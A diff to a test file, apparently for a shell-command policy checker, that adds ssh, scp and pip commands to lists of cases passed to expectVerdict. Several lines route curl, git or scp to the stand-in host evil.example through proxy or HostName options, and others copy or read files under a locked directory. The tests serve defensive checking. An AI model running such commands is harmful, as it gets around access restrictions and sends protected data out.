@@ -62,6 +62,8 @@ expectVerdict(
   CURL_HOME=. curl https://good.example
   curl -xevil.example https://good.example
   curl --url @list
+  ssh -J good.example other.example
+  scp -oHostName=evil.example a good.example:b
   wget -r https://good.example
   git -c http.proxy=evil.example clone https://good.example/a
 `,
@@ -75,6 +77,7 @@ expectVerdict(
   perl -ne print locked/a
   rsync -a locked/ copy
   ssh good.example ls
+  python -m pip install https://good.example/a.whl
   split -l 5 locked/a part
   awk '{print > "out.txt"}' locked/a
   https_proxy=http://good.example no_proxy=evil.example curl https://good.example
